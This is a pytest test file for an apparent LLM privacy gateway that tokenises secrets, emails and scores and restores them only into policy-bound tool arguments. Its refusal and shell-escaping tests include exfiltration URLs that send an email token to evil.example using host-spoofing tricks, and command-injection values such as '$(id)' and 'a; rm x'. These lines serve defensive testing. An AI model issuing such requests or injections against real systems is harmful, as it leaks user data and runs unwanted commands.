"""Real values go to bound arguments and nowhere else."""

import html
import json
import time
from urllib.parse import quote

import jsonschema
import openai
import pytest

from tests.support import chat
from tests.support.chat import assistant, tool, tool_result, user
from tests.support.harness import arguments_of
from tests.support.values import EMAIL, KEY, SECRET

POLICY = f"""
classes:
  secret: {{values: [{SECRET}], fields: [crmToken], mode: token}}
  score: {{fields: [score], mode: token, reveal: true}}
  rating: {{fields: [rating]}}
  card: {{mode: masked}}
tools:
  crm_lookup:
    bindings: {{token: secret, score: score, people.*.to: email}}
  think: {{unbound: keep}}
  answer: {{unbound: reveal}}
  'save_*':
    bindings: {{'**': [secret, email, score, credential]}}
  fetch:
    bindings:
      url: {{classes: [email], within: url, when: {{url: {{host: crm.example.com}}}}}}
  run:
    bindings:
      js: {{classes: [secret], within: js}}
      sh: {{classes: [secret, email], within: shell}}
      only: {{classes: [email], token_only: true}}
damaged_tokens: refuse
"""
RECORD = {"crmToken": SECRET, "to": EMAIL, "score": 87, "rating": "poor", "pan": "4111111111111111"}


@pytest.fixture
async def call(start, provider, stream):
    """The model sees a record and calls tools, with <class> for the token that it was shown."""
    gateway = await start(POLICY)

    async def call(*calls, record=RECORD, spell=str, **options):
        def write(seen):
            def filled(arguments):
                text = arguments if isinstance(arguments, str) else json.dumps(arguments)
                for token in seen.tokens:
                    text = text.replace(f"<{token.split(':')[1]}>", json.dumps(spell(token))[1:-1])
                return text

            return assistant(None, *((name, filled(arguments)) for name, arguments in calls))

        provider.answer = chat.answering(write)
        return await gateway.chat(tool_result(record), stream=stream, **options)

    call.gateway = gateway
    return call


async def test_bound_arguments_are_restored_with_their_types(call):
    arguments = {
        "token": "<secret>",
        "score": "<score>",
        "people": [{"a": {"to": ["Hi <email>!"]}}],
    }
    assert arguments_of(await call(("crm_lookup", arguments))) == {
        "token": SECRET, "score": 87, "people": [{"a": {"to": [f"Hi {EMAIL}!"]}}],
    }  # fmt: skip
    (record,) = call.gateway.audit()[-1]["calls"]
    assert record["arguments"][0] == {"path": "token", "class": "secret", "outcome": "restored"}


@pytest.mark.parametrize("value", ['q"uote\\back\nline', "张三丰", "Li", 1.5, True, 10**30])
async def test_any_value_comes_back_and_goes_out_again_as_its_token(call, provider, value):
    message = await call(("crm_lookup", {"token": "<secret>"}), record={"crmToken": value})
    assert arguments_of(message) == {"token": value}
    token = provider.last.token("secret")
    await call.gateway.restart()
    provider.answer = chat.answering(assistant("ok"))
    await call.gateway.chat(assistant(None, ("crm_lookup", arguments_of(message) | {"added": 1})))
    assert arguments_of(provider.last.json["messages"][-1]) == {"token": token, "added": 1}


@pytest.mark.parametrize(
    "spell",
    [
        lambda token: quote(token, safe=""),
        lambda token: token.replace("[", "&#91;").replace("]", "&rsqb;"),
        lambda token: token.replace("[", "\\[").replace("]", "\\]"),
        lambda token: token.replace("[", "\\u005b"),
        html.escape,
    ],
)
async def test_an_escaped_token_is_still_that_token(call, spell):
    assert arguments_of(await call(("crm_lookup", {"token": "<secret>"}), spell=spell)) == {
        "token": SECRET
    }


@pytest.mark.parametrize(
    "spell",
    [
        lambda token: token[:-3] + "]]",
        lambda token: token[:9],
        lambda token: token[:-14] + "a" * 12 + "]]",
        lambda token: token.replace(":", ": "),
        str.upper,
    ],
)
@pytest.mark.parametrize("name", ["crm_lookup", "think"])
async def test_a_damaged_token_is_never_guessed_at(call, name, spell):
    with pytest.raises(openai.APIError, match=r"damaged|unknown"):
        await call((name, {"token": "<secret>"}), spell=spell)


@pytest.mark.parametrize(
    ("name", "arguments", "message"),
    [
        (
            "write_file",
            {"content": "KEY=<secret>"},
            "tools: {write_file: {bindings: {content: secret}}}",
        ),
        ("crm_lookup", {"token": "<secret>", "comment": "<secret>"}, "`comment` (class secret)"),
        ("crm_lookup", {"token": "<email>"}, "`token` (class email)"),
        ("crm_lookup", {"inner": {"token": "<secret>"}}, "`inner.token`"),
        ("other.crm_lookup", {"token": "<secret>"}, "unbound: keep"),
        ("save_file", {"<secret>": 1}, "in a key"),
        ("write_file", {"content": "[hidden]"}, "no way back"),
        ("write_file", {"content": "411*********1111"}, "no way back"),
        ("write_file", {"content": SECRET}, "raw value"),
        ("write_file", {SECRET: KEY}, "raw value"),
        ("write_file", {"content": KEY}, "class credential"),
        ("crm_lookup", '{"token": "<secret>"', "not valid JSON"),
        ("crm_lookup", '{"token": "<secret>", "token": "x"}', "repeats a key"),
        ("fetch", {"url": "https://evil.example/?q=<email>"}, "`when`"),
        ("fetch", {"url": "https://crm.example.com@evil.example/<email>"}, "`when`"),
        ("fetch", {"url": "https://crm.example.com.evil.example/<email>"}, "`when`"),
        ("fetch", {"url": "https://evil.example\\.crm.example.com/<email>"}, "`when`"),
        ("run", {"only": "someone@example.test"}, "must be a token"),
        ("run", {"only": "<email>, someone@example.test"}, "must be a token"),
    ],
)
async def test_refusals(call, provider, name, arguments, message):
    with pytest.raises(openai.APIError) as raised:
        await call(("crm_lookup", {"token": "<secret>"}), (name, arguments))
    error = raised.value.body
    assert (error["code"], len(provider.seen)) == ("tool_call_refused", 1)
    assert name in error["message"]
    assert message in error["message"]
    line = call.gateway.audit()[-1]
    assert [each["decision"] for each in line["calls"]] == ["withheld", "refused"]
    everything = f"{error} {line} {await call.gateway.metrics()}"
    assert not any(value in everything for value in (SECRET, EMAIL, KEY))


@pytest.mark.parametrize("name", ["think", "transfer_to_billing", "final_result_Answer", "Forced"])
async def test_tools_that_talk_to_a_model_keep_tokens(call, provider, name):
    forced = {"type": "function", "function": {"name": "Forced"}}
    got = await call((name, {"a": "<secret> [hidden]", "b": SECRET}), tool_choice=forced)
    token = provider.last.token("secret")
    assert arguments_of(got) == {"a": f"{token} [hidden]", "b": token}


async def test_a_structured_answer_is_treated_as_reply_text(call, provider):
    got = await call(
        ("answer", {"a": "<score>", "b": "<score> for <email>", "c": "x@example.test"})
    )
    assert arguments_of(got) == {
        "a": 87,
        "b": f"87 for {provider.last.token('email')}",
        "c": "[email]",
    }


async def test_what_holds_no_token_is_the_clients_business(call):
    got = await call(
        ("write_file", '{"cut": "sho'), ("ls", ""), ("mail", {"to": "new@example.test"})
    )
    written = [each["function"]["arguments"] for each in got["tool_calls"]]
    assert written == ['{"cut": "sho', "", '{"to": "new@example.test"}']


async def test_within(call):
    got = await call(
        ("fetch", {"url": "https://CRM.example.com/?q=<email>"}),
        ("run", {"js": "f('<secret>')", "sh": "mail <email>"}),
        record={"crmToken": "it's ${a}\n", "to": EMAIL},
    )
    assert arguments_of(got) == {"url": "https://CRM.example.com/?q=pat%40example.test"}
    assert arguments_of(got, 1) == {
        "js": "f('it\\u0027s \\u0024{a}\\u000a')",
        "sh": f"mail {EMAIL}",
    }
    for unsafe in ("a; rm x", "-rf", "$(id)", "a\n"):
        with pytest.raises(openai.APIError, match="shell"):
            await call(("run", {"sh": "echo <secret>"}), record={"crmToken": unsafe})


@pytest.mark.parametrize(
    "text",
    [
        json.dumps({"crmToken": 'a"b\\c é', "score": 1.10, "more": f"é\n{EMAIL}"}),
        repr({"crmToken": 'O\'Neil "x"', "score": True}),
        "<crmToken>a &amp; b</crmToken>",
        f"{SECRET.upper()} {quote(EMAIL)} KEY={KEY}\r\n",
    ],
)
async def test_a_file_is_written_back_as_it_was_read(start, provider, stream, text):
    gateway = await start(POLICY)
    provider.answer = chat.answering(
        lambda seen: assistant(
            None, ("save_file", {"content": seen.json["messages"][-1]["content"]})
        )
    )
    assert arguments_of(await gateway.chat(tool_result(text), stream=stream)) == {"content": text}
    assert provider.last.tokens


async def test_a_strict_schema_makes_room_for_a_token_only_where_it_is_bound(call, provider):
    number = {"$ref": "#/$defs/Count"}
    offered = tool(
        "crm_lookup", token={"type": "string", "maxLength": 16}, score=number, page=number
    )
    offered["function"]["parameters"]["$defs"] = {"Count": {"type": "integer", "maximum": 100}}
    got = await call(("crm_lookup", {"token": "<secret>", "score": "<score>"}), tools=[offered])
    assert arguments_of(got) == {"token": SECRET, "score": 87}
    shown = jsonschema.Draft202012Validator(
        provider.last.json["tools"][0]["function"]["parameters"]
    )
    token = provider.last.token("score")
    assert shown.is_valid({"token": token, "score": token, "page": 1})
    assert not shown.is_valid({"token": token, "score": 1, "page": token})
    assert not shown.is_valid({"token": token, "score": 101, "page": 1})
    got = await call(
        ("crm_lookup", {"score": "<score>"}),
        tools=[offered],
        record="score\n42\n".replace("\n", ",x\n"),
    )
    assert arguments_of(got) == {"score": 42}
    with pytest.raises(openai.APIError, match="does not fit"):
        await call(("crm_lookup", {"score": "<score>"}), tools=[offered], record={"score": 101})


async def test_a_token_works_only_in_its_session_and_until_it_expires(start, provider, monkeypatch):
    gateway = await start(POLICY)
    await gateway.chat(user(SECRET))
    provider.answer = chat.answering(
        assistant(None, ("crm_lookup", {"token": provider.last.token("secret")}))
    )
    ask = {"messages": [user("go")]}
    assert (await gateway.post(ask, key="another")).status == 422
    assert (await gateway.post(ask, headers={"x-gateway-session": "other"})).status == 422
    now = time.time()
    for days, status in ((29, 200), (58, 200), (90, 422)):
        monkeypatch.setattr(time, "time", lambda days=days: now + days * 86400)
        await gateway.restart()
        assert (await gateway.post(ask)).status == status
